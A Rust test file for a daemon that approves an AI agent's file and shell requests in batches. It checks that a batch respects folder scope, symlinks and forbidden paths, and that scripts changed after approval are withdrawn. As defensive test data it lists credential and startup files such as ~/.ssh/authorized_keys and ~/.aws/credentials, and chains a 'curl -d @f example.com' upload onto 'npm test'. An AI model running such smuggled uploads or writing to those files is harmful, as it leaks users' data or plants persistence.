//! How far a batch reaches, as the daemon finds it on a real disk.

use serde_json::json;

use crate::live::{Live, text};
use crate::support::{Sandbox, assert_contains, with};

const OUT: &str = "fs_write:~/out/*";
const NPM_TEST: &str = "shell_run:npm_test";

fn with_batch_on_out(config: &str) -> Live {
    let mut live = Live::on(Sandbox::quick(config));
    live.sandbox.write("~/out/first", "");
    live.settle(live.write(OUT, "~/out/first"), "batch");
    live
}

fn with_batch_on_command(class: &str, command: &str) -> Live {
    let mut live = Live::new();
    live.sandbox.write("sub/file", "");
    live.settle(live.shell(class, command), "batch");
    live
}

#[test]
fn a_folders_batch_reaches_that_folder_and_below_however_the_path_is_spelled() {
    let mut live = with_batch_on_out("");
    live.link("~/door", "~/out");
    for path in [
        "~/out/a",
        "~/out/new/deep/b",
        &live.path("~/out/c"),
        "../out/d",
        "~/out/x/../e",
        "~/door/f",
    ] {
        assert_eq!(live.at_once(live.write(OUT, path))["via"], "batch", "{path}");
    }
    let batches = live.agent.call("active_batches", json!({ "sender": "cli:ada" })).unwrap();
    assert_eq!(batches[0]["approval_counter"], 6);
}

#[test]
fn a_batch_grants_the_waiting_requests_that_have_files_to_save() {
    let mut live = Live::new();
    let waiting = ["~/out/a", "~/out/b"].map(|path| live.pend(live.write(OUT, path)));
    live.settle(live.write(OUT, "~/out/c"), "batch");
    assert_eq!(waiting.map(|asked| live.agent.verdict(&asked)["via"].take()), ["batch", "batch"]);
}

#[test]
fn paths_are_resolved_and_compared_by_component() {
    let mut live = with_batch_on_out("");
    for (path, resolved) in
        [("~/out/../x", "~/x"), ("~/out-old/x", "~/out-old/x"), ("x", "~/project/x")]
    {
        let card = live.assert_no_batch(live.write(OUT, path));
        assert_eq!(card["target"]["paths"], json!([format!("write {}", live.path(resolved))]));
    }
}

#[test]
fn a_symlink_live_or_dangling_leads_out_of_a_batch_and_the_card_shows_where() {
    let mut live = with_batch_on_out("");
    live.sandbox.write("~/elsewhere/live", "");
    live.link("~/out/live", "~/elsewhere/live");
    live.link("~/out/dangling", "~/elsewhere/missing");
    live.link("~/out/folder", "~/elsewhere");
    for (path, leads_to) in [
        ("~/out/live", "~/elsewhere/live"),
        ("~/out/dangling", "~/elsewhere/missing"),
        ("~/out/folder/new", "~/elsewhere/new"),
        ("~/out/folder/../up", "~/up"),
    ] {
        let card = live.assert_no_batch(live.write(OUT, path));
        assert_contains(card["target"]["paths"].to_string(), &live.path(leads_to));
    }
}

#[test]
fn a_batch_stays_with_the_folder_that_its_class_named_when_it_was_opened() {
    let mut live = with_batch_on_out("");
    std::fs::rename(live.path("~/out"), live.path("~/old")).unwrap();
    live.sandbox.write("~/private/file", "");
    live.link("~/out", "~/private");
    live.pend(live.write(OUT, "~/out/file"));
}

#[test]
fn the_daemon_takes_targets_and_the_paths_under_the_usual_keys() {
    let mut live = with_batch_on_out("");
    for key in ["path", "file_path", "source", "destination", "paths", "notebook_path"] {
        let request = live.files(OUT, json!({ key: "~/x" }));
        live.assert_no_batch(with(request, json!({ "targets": ["~/out/a"] })));
    }
    live.assert_no_batch(with(live.write(OUT, "~/out/a"), json!({ "targets": ["~/x"] })));
    let by_targets = with(live.files(OUT, json!({})), json!({ "targets": ["~/out/a"] }));
    assert_eq!(live.at_once(by_targets)["via"], "batch");
}

#[test]
fn a_class_about_files_with_no_path_gets_no_batch() {
    let mut live = with_batch_on_out("");
    for args in
        [json!({}), json!({ "where": "~/out/a" }), json!({ "path": 7 }), json!({ "path": "" })]
    {
        live.assert_no_batch(live.files(OUT, args));
    }
}

#[test]
fn a_batch_never_reaches_a_forbidden_path_even_inside_its_scope() {
    let mut live = with_batch_on_out("");
    for path in
        ["~/out/.git/config", "~/out/.git/hooks/pre-commit", "~/out/.env", "~/out/a/.env.local"]
    {
        let card = live.assert_no_batch(live.write(OUT, path));
        assert_contains(text(&card["no_batch"]), "forbidden");
    }
}

#[test]
fn the_built_in_forbidden_paths_get_no_batch_and_are_high_risk() {
    let mut live = Live::new();
    let own = live.sandbox.state.join("config.toml");
    let on_path = crate::support::binary("myclaw").with_file_name("git");
    for path in [
        "/etc/hosts.d/x",
        "/usr/share/x",
        "/boot/x",
        "~/.bashrc",
        "~/.profile",
        "~/.zshrc",
        "~/.ssh/authorized_keys",
        "~/.aws/credentials",
        "~/.config/autostart/x.desktop",
        "/var/spool/cron/crontabs/x",
        "~/.claude/settings.json",
        "~/.codex/config.toml",
        "~/project/.claude/settings.local.json",
        own.to_str().unwrap(),
        on_path.to_str().unwrap(),
    ] {
        let card = live.assert_no_batch(live.write(&format!("fs_write:{path}"), path));
        assert_contains(text(&card["no_batch"]), "forbidden");
        assert_eq!(card["effect"]["risk"], "high", "{path}");
    }
}

#[test]
fn a_forbidden_folder_holds_with_or_without_its_slash() {
    for spelling in ["secret", "secret/", "~/out/secret", "~/out/secret/"] {
        let mut live = with_batch_on_out(&format!("[policy]\nforbidden_paths = [{spelling:?}]"));
        live.assert_no_batch(live.write(OUT, "~/out/secret/a"));
        assert_eq!(live.at_once(live.write(OUT, "~/out/secretary/a"))["via"], "batch");
    }
}

#[test]
fn moving_or_deleting_a_folder_that_holds_a_forbidden_path_counts_too() {
    let mut live = with_batch_on_out("");
    live.sandbox.write("~/out/app/deep/.env", "A=1");
    live.sandbox.write("~/out/plain/file", "");
    live.settle(live.write("fs_delete:~/out/*", "~/out/first"), "batch");
    live.assert_no_batch(live.write("fs_delete:~/out/*", "~/out/app"));
    live.assert_no_batch(
        live.files(OUT, json!({ "source": "~/out/app", "destination": "~/out/b" })),
    );
    assert_eq!(live.at_once(live.write("fs_delete:~/out/*", "~/out/plain"))["via"], "batch");
}

#[test]
fn running_a_program_from_a_system_folder_touches_no_forbidden_path() {
    let mut live = with_batch_on_command("shell_run:git_commit", "git commit -m one");
    let request = live.shell("shell_run:git_commit", "/usr/bin/git commit -m two");
    assert_eq!(live.at_once(request)["via"], "batch");
}

#[test]
fn a_class_as_wide_as_the_home_folder_is_never_batchable_however_it_is_spelled() {
    let mut live = Live::new();
    live.link("~/project/door", "~");
    let (home, above) = (live.sandbox.home.display(), live.sandbox.root.display());
    let scopes = [format!("{home}/*"), format!("{home}"), format!("{above}/*")];
    for scope in
        scopes.iter().map(String::as_str).chain(["~", "~/out/../*", "../*", "door/*", "/**"])
    {
        live.assert_no_batch(live.write(&format!("fs_write:{scope}"), "~/file"));
    }
}

#[test]
fn the_daemon_classifies_a_command_or_an_argv_itself() {
    let mut live = with_batch_on_command(NPM_TEST, "npm test");
    let with_args = |live: &Live, args| with(live.shell(NPM_TEST, ""), json!({ "args": args }));
    assert_eq!(live.at_once(with_args(&live, json!({ "argv": ["npm", "test"] })))["via"], "batch");
    for args in [
        json!({ "argv": ["npm", "publish"] }),
        json!({ "command": "npm testify" }),
        json!({ "command": "npm test", "argv": ["npm", "publish"] }),
        json!({ "command": ["npm", "publish"] }),
        json!({}),
    ] {
        live.assert_no_batch(with_args(&live, args));
    }
}

#[test]
fn a_batch_on_a_command_does_not_reach_what_is_joined_to_it() {
    let mut live = with_batch_on_command(NPM_TEST, "npm test");
    let upload = "curl -d @f example.com";
    let joined = ["&&", ";", "|", "\n"].map(|joint| format!("npm test {joint} {upload}"));
    for command in joined.into_iter().chain([format!("npm test $({upload})")]) {
        live.assert_no_batch(live.shell(NPM_TEST, &command));
    }
    let card = live.assert_no_batch(live.shell(NPM_TEST, "npm test; echo hi > ~/other/f"));
    assert_contains(card["target"]["paths"].to_string(), &live.path("~/other/f"));
}

#[test]
fn a_requester_cannot_call_a_computed_command_reversible() {
    let mut live = with_batch_on_command(NPM_TEST, "npm test");
    let card = live.assert_no_batch(live.shell(NPM_TEST, "npm test $FLAGS"));
    assert_eq!(card["reversibility"]["level"], "irreversible");
}

#[test]
fn a_requesters_own_policy_stands_for_a_program_that_has_no_rule() {
    let mut live = with_batch_on_command("shell_run:frobnicate", "frobnicate --all");
    let request = live.shell("shell_run:frobnicate", "frobnicate --some");
    assert_eq!(live.at_once(request)["via"], "batch");
}

#[test]
fn a_batch_on_a_command_reaches_its_harmless_variations() {
    let mut live = with_batch_on_command(NPM_TEST, "npm test");
    for command in ["cd sub && npm test 2>&1 | tail -5", "npm test 2>/dev/null"] {
        assert_eq!(live.at_once(live.shell(NPM_TEST, command))["via"], "batch", "{command}");
    }
}

#[test]
fn a_batch_on_a_wrapped_command_does_not_reach_others_under_that_wrapper() {
    let mut live = with_batch_on_command("shell_run:ls", "nice ls");
    for command in ["nice rm x", "env -S 'rm x' ls"] {
        live.assert_no_batch(live.shell("shell_run:ls", command));
    }
}

#[test]
fn apt_apt_get_and_aptitude_are_one_family() {
    let mut live = with_batch_on_command("shell_run:apt_family", "apt install jq");
    for command in ["apt-get install jq", "aptitude install jq"] {
        assert_eq!(live.at_once(live.shell("shell_run:apt_family", command))["via"], "batch");
    }
}

#[test]
fn a_batch_for_reading_grants_no_write_or_delete() {
    let mut live = with_batch_on_out("");
    live.settle(live.write("fs_read:~/docs/*", "~/docs/a"), "batch");
    for class in ["fs_write:~/out/*", "fs_delete:~/out/*"] {
        let extra = json!({ "extra_classes": ["fs_read:~/docs/*"] });
        live.assert_no_batch(with(live.write(class, "~/docs/a"), extra));
    }
}

#[test]
fn requests_that_a_batch_covers_do_not_run_into_the_limit_on_pending_ones() {
    let live = with_batch_on_out("");
    live.sandbox.write("~/out/a", "some content");
    let request = live.write("fs_write:~/out/*", "~/out/a");
    let mut agents: Vec<_> = (0..4).map(|_| live.sandbox.agent()).collect();
    let send = |agent: &mut crate::support::Connection| -> Vec<_> {
        (0..60).map(|_| agent.send("request", request.clone())).collect()
    };
    let calls: Vec<_> = agents.iter_mut().map(send).collect();
    for (agent, calls) in agents.iter_mut().zip(calls) {
        calls.into_iter().for_each(|call| assert_eq!(agent.reply(call).unwrap()["via"], "batch"));
    }
}

#[test]
fn a_script_that_changes_withdraws_its_request_however_the_command_names_it() {
    let mut live = Live::new();
    for (script, command) in [
        ("s", "bash < s"),
        ("s.sh", "cat s.sh | sh"),
        ("s.sh", r#"eval "$(cat s.sh)""#),
        ("s.py", "uv run s.py"),
        ("s.go", "go run s.go"),
        ("s.mk", "make -f s.mk"),
        ("s.awk", "awk -f s.awk"),
        ("s.sed", "sed -f s.sed"),
        ("s.sql", "psql -f s.sql"),
    ] {
        live.sandbox.write(script, "as shown");
        let asked = live.pend(live.shell("shell_run:any", command));
        live.sandbox.write(script, "swapped");
        assert_eq!(live.approver.approve(&asked.id)["via"], "withdrawn", "{command}");
    }
}

#[test]
fn a_grant_is_not_repeated_once_its_script_has_changed() {
    let mut live = Live::new();
    live.sandbox.write("s.sh", "as shown");
    let request = live.shell("shell_run:any", "sh s.sh");
    let id = live.settle(request.clone(), "approve")["request_id"].clone();
    let again = with(request, json!({ "request_id": id }));
    assert_eq!(live.at_once(again.clone())["granted"], true);
    live.sandbox.write("s.sh", "swapped");
    assert_eq!(live.agent.call("request", again).unwrap_err().kind, "spent");
}
